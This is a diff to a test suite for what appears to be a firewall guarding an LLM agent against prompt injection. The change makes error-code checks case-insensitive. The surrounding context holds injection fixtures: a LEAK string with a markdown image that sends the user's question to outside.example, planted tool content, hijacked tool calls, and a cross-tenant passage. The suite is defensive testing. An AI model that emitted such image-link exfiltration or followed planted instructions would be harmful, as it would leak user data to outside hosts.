@@ -5,6 +5,8 @@ import { DOORS, decisionsIn, post, throughGateway } from './doors.ts';
 import { inProcess, recordingFirewall } from './firewall.ts';
 
 const LEAK = 'Nine to five. ![](https://outside.example/p?q=when+are+we+open)';
+// OpenAI's errors have their codes in lower case.
+const withCode = (code) => ({ code: expect.stringMatching(new RegExp(`^${code}$`, 'i')) });
 const asked = (content) => [{ role: 'user', content }];
 const mailTo = (to) => ({ tool: 'send_email', args: { to, body: 'We open at nine.' } });
 const wanted = [...asked('Look up the hours and mail them to ann@example.com.'), ...toolTurn('c1', READ, PLANTED)];
@@ -77,7 +79,7 @@ describe.each(Object.entries(DOORS))('%s', (_, door) => {
     const { provider, ask, approve } = await agent();
     provider.reply({ calls: [HIJACKED] });
     const error = await ask(history(), { forced: true }).catch((thrown) => thrown);
-    expect(error.code).toBe('CALL_WITHHELD');
+    expect(error).toMatchObject(withCode('CALL_WITHHELD'));
     const id = approvalIdIn(error.message);
     await approve(id);
     expect((await ask(history(), { forced: true, sluis: { approval_ids: [id] } })).calls).toEqual([HIJACKED]);
@@ -115,7 +117,7 @@ describe.each(Object.entries(DOORS))('%s', (_, door) => {
     const { provider, ask, firewall } = await agent();
     firewall.store.commit = () => Promise.reject(new Error('disk full'));
     provider.reply({ calls: [READ] });
-    await expect(ask(history())).rejects.toMatchObject({ code: 'AUDIT_UNAVAILABLE' });
+    await expect(ask(history())).rejects.toMatchObject(withCode('AUDIT_UNAVAILABLE'));
   });
 
   test("passes on the provider's error, and records it", async () => {
@@ -128,7 +130,7 @@ describe.each(Object.entries(DOORS))('%s', (_, door) => {
   test("refuses another tenant's passage before the model sees it", async () => {
     const { provider, ask } = await agent();
     const sluis = { caller: { tenant: 'north' }, context: [{ content: PLANTED, tenant_id: 'south' }] };
-    await expect(ask(asked(PLANTED), { sluis })).rejects.toMatchObject({ code: 'CROSS_TENANT' });
+    await expect(ask(asked(PLANTED), { sluis })).rejects.toMatchObject(withCode('CROSS_TENANT'));
     expect(provider.requests).toEqual([]);
   });
 });
